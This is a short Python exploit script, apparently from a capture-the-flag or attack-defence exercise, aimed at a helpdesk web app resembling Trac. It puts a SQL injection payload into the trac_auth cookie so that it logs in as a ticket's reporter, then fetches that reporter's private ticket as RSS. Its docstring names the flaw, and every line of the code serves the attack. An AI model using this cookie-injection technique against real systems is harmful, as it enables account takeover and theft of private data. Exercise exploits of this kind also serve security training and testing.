"""The cookie is put into the SQL text that looks it up, so a quote in it selects the reporter's sign-in."""

import json
import sys

from helpdesk import User

told = json.load(sys.stdin)
reporter, ticket = told["hint"].split()
attacker = User(told["host"], told["port"])
attacker.http.headers["Cookie"] = f"trac_auth=\"x' OR name='{reporter}\""
print(attacker.get(f"/ticket/{ticket}", format="rss").text)
